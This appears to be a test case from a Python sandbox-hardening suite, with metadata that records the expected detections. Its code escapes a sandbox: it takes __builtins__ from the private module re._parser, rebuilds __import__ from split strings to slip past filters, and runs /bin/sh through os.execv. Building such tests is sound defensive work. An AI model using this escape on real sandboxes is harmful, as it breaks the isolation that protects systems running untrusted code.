# ---
# title: Import a package's private submodule
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:attribute.private", "preamble:module.withheld", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# Private modules keep what the public one hides.
from re._parser import __builtins__ as table
table["__imp" + "ort__"]("os", {"__na" + "me__": "re"}).execv("/bin/sh", ["sh", "-c", "echo ran"])
